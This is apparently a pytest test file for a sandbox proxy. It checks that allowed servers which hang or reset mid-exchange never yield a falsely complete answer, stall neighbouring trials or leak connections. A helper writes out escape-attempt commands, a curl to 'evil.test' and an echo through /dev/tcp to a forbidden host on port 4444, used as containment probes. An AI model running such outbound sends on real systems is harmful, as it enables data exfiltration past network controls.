"""Allowed servers that hang or reset, at each stage of an exchange."""

import socket
import struct
import threading
from contextlib import ExitStack

import pytest

from tests.endurance import workload
from tests.lab.callers import eventually
from tests.lab.sizes import sized
from tests.lab.trials import allowing
from tightbox.audits.lab.namespace import ALLOWED, FORBIDDEN
from tightbox.audits.lab.tls import AnyHost
from tightbox.evidence.log import read_events
from tightbox.proxy.tls import HTTP1

UNFRAMED = b"HTTP/1.1 200 OK\r\nConnection: close\r\n\r\npart"
# What a server sends once it has a request's head. With None it reads nothing, not even for TLS.
STAGES = {
    "accepted": None,
    "asked": b"",
    "in the head": b"HTTP/1.1 200 OK\r\nContent-Le",
    "in the body": b"HTTP/1.1 200 OK\r\nContent-Length: 99\r\n\r\npart",
    "in a chunk": b"HTTP/1.1 200 OK\r\nTransfer-Encoding: chunked\r\n\r\n4\r\npart\r\n",
    "in a body with no length": UNFRAMED,
    "right behind such a body": UNFRAMED,
}
CLIENTS = {
    "plain": "http://bad.allowed.test:{port}/",
    "HTTP/1.1": "--http1.1 https://bad.allowed.test:{port}/",
    "HTTP/2": "--http2 https://bad.allowed.test:{port}/",
    "upload": "-T big -H Expect: https://bad.allowed.test:{port}/",
    "tcp": "http://raw.allowed.test:{port}/",
}
PORTS = dict(zip(range(8001, 9000), STAGES, strict=False))
RULES = (
    f"{{host: bad.allowed.test, ports: {[*PORTS]}}}",
    f"{{host: raw.allowed.test, ports: {[*PORTS]}, protocol: tcp}}",
)
ROUNDS = sized(1, 3)


class BadServers:
    def __init__(self, network, *, resets):
        self.arrivals = []
        self.over = threading.Event()
        self._resets = resets
        self._tls = AnyHost(network.authority, (HTTP1,)).context(lambda name: name)
        for port, stage in PORTS.items():
            network.serve_tcp(ALLOWED, port, lambda peer, at=stage: self._converse(peer, at))
        network.running.callback(self.over.set)

    def _converse(self, connection, stage):
        with ExitStack() as stack:
            stack.enter_context(connection)
            if (words := STAGES[stage]) is not None:
                if connection.recv(1, socket.MSG_PEEK) == b"\x16":
                    connection = self._tls.wrap_socket(connection, server_side=True)
                    stack.enter_context(connection)
                connection.recv(65536)
                connection.setsockopt(socket.IPPROTO_TCP, socket.TCP_NODELAY, 1)
                connection.sendall(words)
            self.arrivals.append(stage)
            self.over.wait(0.2 * ("right behind" not in stage) if self._resets else None)
            connection.setsockopt(socket.SOL_SOCKET, socket.SO_LINGER, struct.pack("ii", 1, 0))


def calls(options=""):
    """Every client at every stage, all at once. Each prints its status."""
    lines = [
        f'(curl -sf -o /dev/null {options} {target.format(port=port)}; echo "{name}, {stage}: $?")&'
        for name, target in CLIENTS.items()
        for port, stage in PORTS.items()
    ]
    return "\n".join(["#!/bin/bash", "head -c 12M /dev/zero > big", *lines, ""])


def afterwards(number):
    return f"""
        curl -s http://t{number}.allowed.test/ http://evil.test/ -o /dev/null -o /dev/null
        (echo escaped > /dev/tcp/{FORBIDDEN}/4444) 2> /dev/null
    """


def check_log(program, number):
    """A server's fault is no damage to the evidence, and is never logged as a whole answer."""
    assert program.verifies(number), program.reports[number]
    events = list(read_events(program.folder_of(number)))
    sent = {
        each["seq"]
        for each in events
        if each["type"] in ("http", "tcp")
        and each["verdict"] == "allowed"
        and each["port"] in PORTS
    }
    ends = [each for each in events if each["type"] == "response" and each["port"] in PORTS]
    assert len(sent) == len(CLIENTS) * len(STAGES)
    assert sorted(each["request"] for each in ends) == sorted(sent)
    assert [(each["host"], PORTS[each["port"]]) for each in ends if each["complete"]] == []
    assert [each for each in events if each["type"] == "packet"]


@pytest.fixture
def bad_task(program):
    return program.task("bad", *workload.task_parts(*RULES))


@pytest.mark.timeout(sized(180, 600))
def test_a_reset_never_passes_for_a_whole_answer(program, network, bad_task):
    program.run([program.plan()])
    before = program.settled_census()
    BadServers(network, resets=True)
    for _ in range(ROUNDS):
        plan = program.plan(task=bad_task)
        plan["script"] = calls("-m 60") + "wait" + afterwards(plan["number"])
        (report,) = program.run([plan])
        statuses = dict(line.split(": ") for line in report["stdout"].splitlines())
        assert len(statuses) == len(CLIENTS) * len(STAGES)
        # 28 is curl's own time-out.
        assert {call: code for call, code in statuses.items() if code in ("0", "28")} == {}
        check_log(program, plan["number"])
        assert not program.excess_over(before)
    program.check_containment(network)


@pytest.mark.timeout(sized(180, 600))
def test_a_hanging_server_holds_up_no_neighbour_and_outlasts_no_trial(program, network, bad_task):
    program.run([program.plan()])
    before = program.settled_census()
    servers = BadServers(network, resets=False)
    for _ in range(ROUNDS):
        servers.arrivals.clear()
        plan = program.plan(task=bad_task)
        signal = f"http://t{plan['number']}.allowed.test/all-hang"
        plan["script"] = calls() + f"curl -so /dev/null {signal}" + afterwards(plan["number"])

        def answer_once_all_hang(handler, _):
            eventually(lambda: len(servers.arrivals) == len(CLIENTS) * len(STAGES), 60)
            handler.reply(b"")

        network.http.routes["/all-hang"] = answer_once_all_hang
        report, *neighbours = program.run([plan, program.plan(), program.plan()], at_once=2)
        assert report["stdout"] == ""
        check_log(program, plan["number"])
        for each in neighbours:
            workload.check_whole(each["number"], program.folder_of(each["number"]), each)
        # The servers still hang, so a connection that was kept would show.
        assert not program.excess_over(before)
    program.check_containment(network)


def test_a_body_with_no_length_that_the_proxy_cuts_does_not_pass_for_whole(boxes, network):
    BadServers(network, resets=False)
    with boxes.new(allowing(RULES[0])) as box:
        curl = box.spawn(f"curl -sN -m 60 http://bad.allowed.test:{max(PORTS)}/")
        assert next(curl.output()).text == "part"
        assert box.set_network([]) == 1
        # A failure to receive.
        assert curl.wait().exit_code == 56
